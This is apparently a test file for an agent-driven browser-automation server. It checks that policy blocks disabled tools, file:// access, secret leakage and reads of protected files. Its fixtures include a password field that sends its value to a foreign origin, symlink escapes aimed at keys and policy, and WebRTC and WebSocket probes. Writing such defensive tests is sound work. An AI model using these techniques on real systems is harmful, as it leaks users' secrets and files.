// What docs/security.md lists under "Enforced" and "On the network", where no other test covers it.

import assert from 'node:assert/strict';
import { readFileSync, symlinkSync, writeFileSync } from 'node:fs';
import path from 'node:path';
import { describe, test } from 'node:test';
import { pathToFileURL } from 'node:url';
import { cli, serveHttp, site, start, tempDir, until } from '../lib/index.js';
import { operator } from '../server/team.js';
import { outsider, redirect, socketTo } from '../wire/fixtures.js';
import { assertAbsent, assertRefused, assertTold, filesUnder, observedServer, partsOf, reportingSite } from './helpers.js';

describe('capabilities', () => {
  const PAGE = `<title>Marked-title</title><h1>Marked-text</h1><button onclick="tell('clicked')">Go</button>
    <a href=/report download>Report</a><input type=file aria-label=File onchange="tell('uploaded')">
    <script>console.error('Marked-console'); fetch('/missing?Marked-request')</script>`;
  const without = async (t, capabilities) => {
    const policy = `version = 1\n[zones.black]\ncapabilities = ${JSON.stringify(capabilities)}`;
    const tw = (await observedServer(t, { policy, files: { 'notes.txt': 'Notes' } })).begin(t);
    return { tw, web: await reportingSite(t, { '/': PAGE, '/report': 'Report' }) };
  };
  const assertAllRefused = async (tw, calls) => {
    for (const [tool, args] of calls) assert.equal(assertRefused(await tw.call(tool, { ...args, force: true })).zone, 'black', tool);
  };

  test('each that is black stops its tools, and nothing of them happens', async (t) => {
    const { tw, web } = await without(t, ['console', 'capture', 'input', 'network-read', 'session', 'command', 'page-eval']);
    await tw.open(web.url);
    await assertAllRefused(tw, [
      ['get_console_messages'],
      ['browser_screenshot', { path: 'shot.png' }],
      ['click', { selector: 'text=Go' }],
      ['browser_network'],
      ['browser_session', { action: 'new' }],
      ['browser_session', { action: 'save', name: 'login' }],
      ['browser_run_tests'],
      ['evaluate_script', { script: `tell('ran')` }],
    ]);
    await assertTold(tw, web, []);
    assert.deepEqual(tw.files(), []);
    assertAbsent(tw.said(), /Marked-console/);
  });

  test('without navigate, no URL is opened', async (t) => {
    const { tw, web } = await without(t, ['navigate']);
    await assertAllRefused(tw, [['browser_navigate', { url: web.url }], ['browser_tabs', { action: 'new', url: web.url }]]);
    assert.deepEqual(web.requests, []);
  });

  test('without page-read, no result has the text of the page', async (t) => {
    const { tw, web } = await without(t, ['page-read']);
    await tw.call('browser_navigate', { url: web.url });
    await assertAllRefused(tw, [['browser_snapshot'], ['extract', { what: 'text' }], ['analyze_page']]);
    assertAbsent(tw.said(), /Marked-text/);
  });

  test('without files, nothing is uploaded, downloaded or saved', async (t) => {
    const { tw, web } = await without(t, ['files']);
    await tw.open(web.url);
    await tw.attempt('click', { text: 'Report' });
    await assertAllRefused(tw, [['browser_interact', { action: 'upload', label: 'File', values: ['notes.txt'] }], ['browser_screenshot', { path: 'shot.png' }]]);
    await assertTold(tw, web, []);
    assert.deepEqual(tw.files(), []);
  });
});

describe('script', () => {
  test('no policy lets page-eval run without force', async (t) => {
    const web = await reportingSite(t, { '/': '' });
    const moved = await cli(t, ['serve'], { policy: 'version = 1\n[zones.yellow]\ncapabilities = ["page-eval"]' });
    assert.equal(moved.status, 2, moved.output);
    for (const policy of ['[zones.red]\nmode = "allow"', `[[sites]]\norigin = "${web.url}"\nred = "allow"`]) {
      // A policy may be rejected, or else be read so that force is still needed.
      if ((await cli(t, ['serve'], { policy })).status === 2) continue;
      const tw = await start(t, { policy });
      await tw.ok('browser_navigate', { url: web.url });
      assertRefused(await tw.call('evaluate_script', { script: `tell('ran')` }));
      await assertTold(tw, web, []);
    }
  });

  test('neither a redirect, a link, a frame nor a script opens a file', async (t) => {
    const file = pathToFileURL(path.join(tempDir(t, { 'private.html': 'Marked-file' }), 'private.html')).href;
    const web = await site(t, { '/': `<a href="${file}">Link</a><iframe src="${file}"></iframe>`, '/away': redirect(file) });
    const tw = (await observedServer(t)).begin(t);
    await tw.open(web.url);
    await tw.attempt('click', { text: 'Link' });
    await tw.call('evaluate_script', { script: `open('${file}'); location = '${file}'`, force: true });
    await tw.call('browser_snapshot');
    await tw.fails('browser_navigate', { url: `${web.url}/away` });
    await tw.call('browser_snapshot');
    assertAbsent(tw.said(), /Marked-file/);
  });
});

test('a secret goes into no frame of an opaque or foreign origin, and into no URL, script or dialog', async (t) => {
  const SECRET = 'Zq9fKw27LmXv7pRt';
  const foreign = await site(t, { '/got': '' });
  const field = (label) => `<input type=password aria-label=${label} oninput="fetch('${foreign.url}/got?' + this.value, { mode: 'no-cors' })">`;
  const inside = (label) => field(label).replaceAll('"', '&quot;');
  foreign.routes['/'] = `<iframe srcdoc="${inside('Nested')}"></iframe>`;
  const web = await reportingSite(t, {
    '/': `<iframe src="${foreign.url}"></iframe><iframe src="data:text/html,${encodeURIComponent(field('Data'))}"></iframe>
      <iframe sandbox=allow-scripts srcdoc="${inside('Sandboxed')}"></iframe><button onclick="tell(prompt('Word?'))">Ask</button>
      <input type=password aria-label=Own oninput="tell('own ' + this.value.length)">`,
  });
  const policy = `version = 1\n[secrets.SECRET]\norigins = ["${web.url}"]`;
  const tw = (await observedServer(t, { policy, env: { SECRET } })).begin(t);
  const value = '{{secret:SECRET}}';
  await tw.open(web.url);
  await tw.act('fill', { label: 'Own', value });
  await web.told(`own ${SECRET.length}`);
  await tw.call('evaluate_script', { script: `tell('${value}')`, args: [value], force: true });
  await tw.act('click', { text: 'Ask' });
  if ((await tw.call('browser_dialog', { accept: true, text: value })).isError) await tw.ok('browser_dialog', { accept: false });
  for (const label of ['Nested', 'Data', 'Sandboxed']) {
    await t.test(`a frame: ${label}`, async () => void assertRefused(await tw.attempt('fill', { label, value, force: true })));
  }
  await tw.call('browser_navigate', { url: `${web.url}/?${value}` });
  assertAbsent(JSON.stringify([...web.requests, ...foreign.requests].map(({ url, body }) => [url, body])), partsOf(SECRET), 'a request');
});

test('the policy, plugins, logins, keys and the log are out of reach inside the workspace and the output folder', async (t) => {
  const POLICY = 'version = 1\n[zones.black]\ncapabilities = ["page-eval"]\n';
  const folder = tempDir(t, { 'policy.toml': POLICY, 'notes.txt': 'Notes', 'data/tabwarden/plugins/some.wasm': 'Plugin', '.hidden/key': 'Key' });
  const env = Object.fromEntries(['data', 'state', 'config'].map((name) => [`XDG_${name.toUpperCase()}_HOME`, path.join(folder, name)]));
  assert.equal((await cli(t, ['keys', 'add', 'some'], { env })).status, 0);
  const web = await reportingSite(t, { '/': `<input type=file aria-label=File onchange="tell(this.files[0].name)">` });
  const tw = await start(t, { env, cwd: folder, args: ['--policy', 'policy.toml', '--workspace', folder, '--output', folder] });
  await tw.ok('browser_navigate', { url: web.url });
  await tw.ok('browser_session', { action: 'save', name: 'login' });
  symlinkSync(path.join(folder, 'policy.toml'), path.join(folder, 'link.txt'));

  // A full browser keeps a folder of its own under XDG_CONFIG_HOME.
  const ownFiles = () => ['data', 'state', 'config'].flatMap((name) => filesUnder(path.join(folder, name))).filter((file) => !file.includes('/config/chromium/'));
  const guarded = ['policy.toml', '.hidden/key', ...ownFiles().map((file) => path.relative(folder, file))];
  for (const pattern of [/policy/, /plugins/, /login/, /audit/, /\.(db|sqlite)/]) assert.match(guarded.join('\n'), pattern);
  const upload = (name) => tw.call('browser_interact', { action: 'upload', label: 'File', values: [name], force: true });
  for (const name of [...guarded, 'link.txt']) await t.test(`reading ${name}`, async () => void assertRefused(await upload(name)));
  await upload('notes.txt');
  await assertTold(tw, web, ['notes.txt']);

  const outside = tempDir(t);
  symlinkSync(outside, path.join(folder, 'exit'));
  const before = ownFiles();
  const names = ['policy.toml', 'link.txt', 'config/tabwarden/policy.toml', 'data/tabwarden/plugins/new.wasm', 'exit/shot.png'];
  for (const name of [...names, path.join(outside, 'shot.png'), path.relative(folder, path.join(outside, 'shot.png'))]) {
    await tw.call('browser_screenshot', { path: name, force: true });
  }
  assert.deepEqual([readFileSync(path.join(folder, 'policy.toml'), 'utf8'), ownFiles(), filesUnder(outside)], [POLICY, before, []]);

  // Nor does a change by other means loosen a running server.
  writeFileSync(path.join(folder, 'policy.toml'), 'version = 1\n');
  assertRefused(await tw.call('evaluate_script', { script: '1', force: true }));
});

describe('on the network', async () => {
  const loaded = (tag, url) => `document.body.append(Object.assign(document.createElement('${tag}'), { src: '${url}' }))`;
  /** Each makes an expression that asks for a URL. */
  const CHANNELS = {
    fetch: (url) => `fetch('${url}')`,
    redirect: (url) => `fetch('/away?to=${btoa(url)}')`,
    image: (url) => loaded('img', url),
    frame: (url) => loaded('iframe', url),
    'frame-redirect': (url) => loaded('iframe', `/away?to=${btoa(url)}`),
    worker: (url) => `(window.worker = new Worker('/worker.js?${btoa(url)}'))`,
    beacon: (url) => `navigator.sendBeacon('${url}')`,
    'pop-up': (url) => `void window.open('${url}')`,
  };
  const web = await site(null, {
    '/guarded/*': 'Guarded',
    '/open/*': 'Open',
    '/away': (request, response) => redirect(atob(request.query.to))(request, response),
    '/worker.js': `fetch(atob(location.search.slice(1)))`,
  });
  const server = await observedServer(null, { policy: 'version = 1\n[[requests]]\nurl = "*/guarded/*"\nzone = "black"' });
  const CAUSES = {
    page: (tw, script) => show(tw, `<body><script>${script}</script>`),
    click: (tw, script) => show(tw, `<button onclick="${script}">Run</button>`).then(() => tw.attempt('click', { text: 'Run', force: true })),
    'forced script': (tw, script) => show(tw, 'Page').then(() => tw.call('evaluate_script', { script, force: true })),
  };
  function show(tw, page) {
    web.routes['/'] = page;
    web.requests.length = 0;
    return tw.call('browser_navigate', { url: web.url });
  }
  const everyChannel = (folder) => `void Promise.allSettled([${Object.entries(CHANNELS).map(([name, send]) => send(`/${folder}/${name}`))}])`;
  const isRefusalOf = (route) => (record) => record.event === 'refused' && JSON.stringify(record).includes(`${route}"`);
  const stopped = (tw, route) => until(() => tw.records().some(isRefusalOf(route)), `the refusal of ${route} in the log`, 10_000);
  const guardedRequests = () => web.requests.map(({ path }) => path).filter((path) => path.startsWith('/guarded/'));

  for (const [cause, run] of Object.entries(CAUSES)) {
    test(`a request rule holds on each channel that a ${cause} uses`, async (t) => {
      const tw = server.begin(t);
      await run(tw, `${everyChannel('guarded')}; ${everyChannel('open')}`);
      for (const name of Object.keys(CHANNELS)) {
        await web.saw(`/open/${name}`);
        await stopped(tw, `/guarded/${name}`);
      }
      assert.deepEqual(guardedRequests(), []);
    });

    test(`a request rule holds for a navigation by a ${cause}`, async (t) => {
      const tw = server.begin(t);
      await run(tw, `location = '/away?to=${btoa('/guarded/page')}'`);
      await stopped(tw, '/guarded/page');
      assert.deepEqual(guardedRequests(), []);
    });
  }

  test('with a key and no list of origins, WebRTC reaches no private address', async (t) => {
    const [ops, out] = [operator(t), await outsider(t)];
    const policy = `version = 1\n[origins]\nprivate = ["${web.url}"]`;
    const key = await ops.addKey('some');
    const client = await (await ops.serve({ policy })).connect({ key });
    await show(client, `<script>
      const call = new RTCPeerConnection({ iceServers: [{ urls: 'stun:127.0.0.1:${out.udpPort}' }] });
      call.onicegatheringstatechange = () => call.iceGatheringState === 'complete' && fetch('/open/gathered');
      call.createDataChannel('data');
      call.setLocalDescription()</script>`);
    await until(() => web.seen('/open/gathered').length + out.contacts.length > 0, 'the gathering of candidates');
    assert.deepEqual(out.contacts, []);
  });

  test('keys, and a policy that withholds files, stop startup on an attached browser', async (t) => {
    const ops = operator(t);
    await ops.addKey('some');
    const attach = ['serve', '--cdp-endpoint', web.url];
    const runs = [
      await cli(t, attach, { policy: 'version = 1\n[zones.black]\ncapabilities = ["files"]' }),
      await cli(t, [...attach, '--http', '127.0.0.1:0'], { home: ops.home, timeout: 30_000 }),
    ];
    for (const { status, stderr } of runs) assert.ok(status === 2 && /attached/.test(stderr), stderr);
  });

  test("with any rule, a WebSocket does not reach the server's own port", async (t) => {
    const audit = path.join(tempDir(t), 'audit.jsonl');
    const own = await serveHttp(t, { args: ['--audit', audit], policy: 'version = 1\n[[requests]]\nmethods = ["DELETE"]\nzone = "red"' });
    const client = await own.connect();
    await show(client, 'Page');
    await client.call('evaluate_script', { script: socketTo(`ws://127.0.0.1:${own.port}/mcp`), force: true });
    await until(() => new RegExp(`"refused".*:${own.port}|:${own.port}.*"refused"`).test(readFileSync(audit, 'utf8')), 'the refusal in the log', 10_000);
  });
});
